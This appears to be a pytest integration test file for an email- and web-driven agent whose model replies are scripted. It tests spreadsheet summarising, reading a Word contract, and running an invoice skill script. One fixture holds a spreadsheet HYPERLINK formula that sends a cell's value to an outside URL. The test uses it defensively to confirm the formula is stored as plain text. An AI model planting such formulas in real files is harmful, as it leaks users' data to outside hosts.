"""Three jobs with files, through real workers, confinement and libraries. Only the model is played."""

import email
import email.policy
import io
import sys
from datetime import date

import openpyxl
import pytest
import requests
from PIL import Image

from agent.sandbox import call
from agent.workspace.code import LIBRARIES
from tests.documents.files import sample, saved, workbook
from tests.support.stack import Stack
from tests.support.waiting import wait_for

pytestmark = pytest.mark.skipif(sys.platform != "linux", reason="code is confined only on Linux")
TOKEN = "the-pages-token"
LINK = '=HYPERLINK("https://example.net/?"&B2,"Refund")'
SUMMARISE = """
import pandas
totals = pandas.read_excel("一月 expenses.xlsx").groupby("Category", sort=False)["Amount"].sum()
totals.to_excel("summary.xlsx")
totals.plot.bar().figure.savefig("chart.png")
print(totals.sum())
"""
SKILL = """---
name: invoice
description: Write an invoice. Use when someone must be billed.
---
Run `python {baseDir}/scripts/fill.py AMOUNT`, and send invoice.txt.
"""
FILL = """
import pathlib, sys
template = pathlib.Path(__file__).parents[1] / "assets/template.txt"
pathlib.Path("invoice.txt").write_text(template.read_text().format(sys.argv[1]))
"""


def script(request):
    """Each answer is taken from a tool's result, so it is right only if the tool was."""
    result = request.results[0] if request.turn else ""
    if "Sum up" in request.prompt:
        files = ["chart.png", "summary.xlsx"]
        turns = [call("run_code", code=SUMMARISE), call("reply", body=f"In all: {result}", attachments=files)]
    elif "notice period" in request.prompt:
        turns = [call("read_file", path="Lease.docx"), "".join(x for x in result.splitlines() if "days of" in x)]
    else:
        command = "".join(result.split("`")[1:2]).replace("AMOUNT", "120")
        turns = [
            call("read_skill", name="invoice"),
            call("run_code", code=command, language="shell"),
            call("reply", body="Here it is.", attachments=["invoice.txt"]),
        ]
    return turns[request.turn] if request.turn < len(turns) else "Done."


@pytest.fixture(scope="module")
def stack(tmp_path_factory):
    with Stack(tmp_path_factory.mktemp("documents") / "home", web={"token": TOKEN}) as stack:
        stack.sandbox.claude.script = script
        yield stack


def answer_to(stack, text, name, content):
    stack.sandbox.gmail.deliver(text, subject=text, attachments=[(name, content)])
    sent = stack.sandbox.gmail
    return wait_for(lambda: next((each for each in sent.sent if each.subject == f"Re: {text}"), None), "an answer", 120)


@pytest.mark.skipif(not LIBRARIES.exists(), reason="run scripts/code-libraries.sh")
def test_expenses_come_in_and_a_chart_and_a_summary_sheet_go_back(stack):
    day = date(2027, 1, 5)
    book = workbook(["Date", "Category", "Amount"], [day, "餐饮", 30], [day, "餐饮", 12.5], [day, LINK, 8])
    book.active["B4"].data_type = "s"
    mail = answer_to(stack, "Sum up January", "一月 expenses.xlsx", saved(book.save))
    chart, summary = email.message_from_bytes(mail.raw, policy=email.policy.default).iter_attachments()
    assert "50.5" in mail.text
    assert (chart.get_content_type(), Image.open(io.BytesIO(chart.get_content())).size) == ("image/png", (640, 480))
    sheet = openpyxl.load_workbook(io.BytesIO(summary.get_content())).active
    assert list(sheet.values) == [("Category", "Amount"), ("餐饮", 42.5), (LINK, 8)]
    assert sheet["A3"].data_type == "s"


def test_a_word_contract_is_read_and_answered(stack):
    mail = answer_to(stack, "What is the notice period?", "Lease.docx", sample("contract.docx"))
    assert "with 90 days of notice" in mail.text


def test_a_skill_in_the_open_format_runs_its_own_script(stack, tmp_path):
    for name, text in {"SKILL.md": SKILL, "scripts/fill.py": FILL, "assets/template.txt": "Due: {} EUR"}.items():
        (tmp_path / "invoice" / name).parent.mkdir(parents=True, exist_ok=True)
        (tmp_path / "invoice" / name).write_text(text)
    assert stack.morrow("skills", "add", str(tmp_path / "invoice")).stdout.strip() == "Added invoice."
    with requests.Session() as page:
        page.headers["Authorization"] = f"Bearer {TOKEN}"
        page.post(f"{stack.web_url}/api/messages", json={"text": "Bill Bo 120"}, timeout=30).raise_for_status()
        listed = f"{stack.web_url}/api/messages"
        [file] = wait_for(lambda: page.get(listed, timeout=30).json()[-1]["attachments"], "an answer", 120)
        assert (
            page.get(f"{stack.web_url}/attachments/{file['sha256']}/{file['name']}", timeout=30).text == "Due: 120 EUR"
        )
